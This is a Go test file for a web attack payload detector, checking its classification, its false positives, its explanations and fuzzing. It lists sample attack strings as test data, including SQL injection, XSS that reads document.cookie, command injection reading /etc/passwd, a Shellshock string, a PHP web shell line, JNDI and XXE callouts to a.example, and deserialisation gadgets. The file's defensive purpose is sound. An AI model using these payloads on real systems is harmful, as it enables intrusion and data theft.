package payload_test

import (
	"errors"
	"fmt"
	"hash/crc32"
	"math/rand/v2"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"weir/detectors/bundle"
	"weir/detectors/fields"
	"weir/detectors/payload"
	"weir/detectors/plugin"
)

func embedded(tb testing.TB) plugin.Detector {
	tb.Helper()
	d, err := payload.New("")
	if err != nil {
		tb.Fatal(err)
	}
	return d
}

// alert returns the finding on value if it reaches the threshold.
func alert(t *testing.T, d plugin.Detector, value string, place plugin.Place) *plugin.Finding {
	t.Helper()
	findings, err := d.Judge(t.Context(), &plugin.Batch{Values: [][]byte{[]byte(value)}, Places: []plugin.Place{place}})
	if err != nil {
		t.Fatal(err)
	}
	if len(findings) == 0 || findings[0].Score < findings[0].Threshold {
		return nil
	}
	return findings[0]
}

func TestEachClassIsFoundAndNamed(t *testing.T) {
	d := embedded(t)
	for value, class := range map[string]string{
		"7' AND SLEEP(5)-- -":                                        "sqli",
		"-1/**/union/**/select/**/1,version()#":                      "sqli",
		`"><img src=x onerror=alert(1)>`:                             "xss",
		"';self['al'+'ert'](document.domain);//":                     "xss",
		"127.0.0.1; cat /etc/passwd":                                 "cmdi",
		"|w'h'oami":                                                  "cmdi",
		"() { :; }; /bin/bash -c 'id'":                               "cmdi",
		"../../../../etc/passwd":                                     "traversal",
		"php://filter/convert.base64-encode/resource=index.php":      "traversal",
		"${jndi:ldap://a.example/x}":                                 "template",
		"{{''.__class__.__mro__[1].__subclasses__()}}":               "template",
		`<!DOCTYPE a [<!ENTITY b SYSTEM "http://a.example/c">]>`:     "xxe",
		"<?php system($_GET['c']); ?>":                               "code",
		`O:4:"User":1:{s:4:"name";s:6:"system";}`:                    "deserialisation",
		"org.apache.commons.collections.functors.InvokerTransformer": "deserialisation",
	} {
		if f := alert(t, d, value, plugin.Place_PLACE_QUERY); f.GetClass() != class {
			t.Errorf("%s: %v, want %s", value, f, class)
		}
	}
}

func TestOrdinaryValuesRaiseNoAlert(t *testing.T) {
	d := embedded(t)
	for _, value := range []string{
		"O'Brien & sons -- select a table from the list", "I can't sleep (or drop off); is it the union?", "(555)010-4477",
		`<p>See <a href="https://a.example/privacy">our <b>policy</b></a></p>`, "../images/logo.png", "${CLICK_URL}", "Hi {{name}},",
		"TypeError: Cannot read properties of undefined (reading 'cookie')", "status eq 'open' and size gt 5", "17 * 23 = 391",
		"GS1.1.1688378011.3.1.1688378109.0.0.0", "utmcsr=(direct)|utmccn=(direct)|utmcmd=(none)", `"Windows"`, "1---", "Etc/UTC",
		"div#main > a.btn:nth-child(2)", "数据库 select 用法", "javascript:void(0)", "index.php",
	} {
		if f := alert(t, d, value, plugin.Place_PLACE_QUERY); f != nil {
			t.Errorf("%s: %v", value, f)
		}
	}
}

func TestScriptAsUploadedFileAlerts(t *testing.T) {
	if f := alert(t, embedded(t), "index.php", plugin.Place_PLACE_FILENAME); f.GetClass() != "code" {
		t.Errorf("finding %v", f)
	}
}

func TestNumbersNeverHideAnInjection(t *testing.T) {
	d, random := embedded(t), rand.New(rand.NewPCG(1, 2))
	for range 300 {
		value := fmt.Sprintf("%d' UNION SELECT name,password FROM t%d-- ", random.Uint32()>>random.IntN(32), random.Uint32()>>random.IntN(32))
		if f := alert(t, d, value, plugin.Place_PLACE_QUERY); f.GetClass() != "sqli" {
			t.Fatalf("%s: %v", value, f)
		}
	}
}

func TestExplanationPointsAtTheAttack(t *testing.T) {
	const before, attack = "My account number is 4417, thanks ", "<script>alert(document.cookie)</script>"
	value := before + attack + " kind regards, Sam"
	f := alert(t, embedded(t), value, plugin.Place_PLACE_BODY)
	if f == nil || int(f.Start) < len(before)-len("thanks ") || int(f.End) > len(before+attack+" kind") || len(f.Reasons) == 0 {
		t.Fatalf("finding %v", f)
	}
	for _, reason := range f.Reasons {
		if !strings.Contains(value[f.Start:f.End], reason) {
			t.Errorf("reason %q is outside %q", reason, value[f.Start:f.End])
		}
	}
}

func TestMalformedBatchIsRefused(t *testing.T) {
	for _, batch := range []*plugin.Batch{
		{Values: [][]byte{{'a'}}},
		{Values: [][]byte{make([]byte, fields.MaxValue+1)}, Places: []plugin.Place{0}},
	} {
		if _, err := embedded(t).Judge(t.Context(), batch); err == nil {
			t.Errorf("accepted %v", batch)
		}
	}
}

func TestBundleOfOtherFeaturesIsRefused(t *testing.T) {
	folder := t.TempDir()
	manifest := `{"format": 1, "detector": "payload", "features": "fields/0 terms/0", "threshold": 0.5}`
	if err := os.WriteFile(filepath.Join(folder, "manifest.json"), []byte(manifest), 0o600); err != nil {
		t.Fatal(err)
	}
	if _, err := payload.New(folder); !errors.Is(err, bundle.ErrMismatch) {
		t.Errorf("got %v", err)
	}
}

// A changed checksum means that trained bundles no longer fit: raise termsVersion and train again.
func TestFeaturesMatchTheirVersion(t *testing.T) {
	lexicon, err := os.ReadFile("lexicon.txt")
	if err != nil {
		t.Fatal(err)
	}
	var f payload.Features
	sum := crc32.NewIEEE()
	for _, value := range append(strings.Fields(string(lexicon)), "1union/**/SELECT+0x3a,c'a't) é\n<a onclick=__x__>.......\x00") {
		f.Compute([]byte(value), plugin.Place_PLACE_PATH)
		fmt.Fprint(sum, f.Terms, f.Counts)
	}
	if got := fmt.Sprintf("%s %08x", payload.FeatureVersion, sum.Sum32()); got != "fields/1 terms/1 f6e7ce8e" {
		t.Errorf("features are now %q", got)
	}
}

func FuzzJudge(f *testing.F) {
	for _, seed := range []string{"", "\xff<script>\xffalert(1)", "a'", "/*", strings.Repeat("../", 85), strings.Repeat("c'a't|", 42)} {
		f.Add([]byte(seed))
	}
	d := embedded(f)
	f.Fuzz(func(t *testing.T, value []byte) {
		value = value[:min(len(value), fields.MaxValue)]
		// The same value before and after another shows that nothing is carried over.
		batch := &plugin.Batch{Values: [][]byte{value, []byte("' or 1=1--"), value}, Places: make([]plugin.Place, 3)}
		findings, err := d.Judge(t.Context(), batch)
		var byValue [3][]*plugin.Finding
		for _, found := range findings {
			byValue[found.Index] = append(byValue[found.Index], found)
		}
		if err != nil || len(byValue[1]) == 0 || len(byValue[0]) != len(byValue[2]) {
			t.Fatalf("%v, %v", findings, err)
		}
		for i, first := range byValue[0] {
			last := byValue[2][i]
			if first.Class != last.Class || first.Score != last.Score || first.Reserve != last.Reserve || !slices.Equal(first.Reasons, last.Reasons) ||
				first.Start > first.End || int(first.End) > len(value) || first.Score > 1 {
				t.Errorf("%v and %v", first, last)
			}
		}
	})
}

func BenchmarkLoad(b *testing.B) {
	for b.Loop() {
		embedded(b)
	}
}
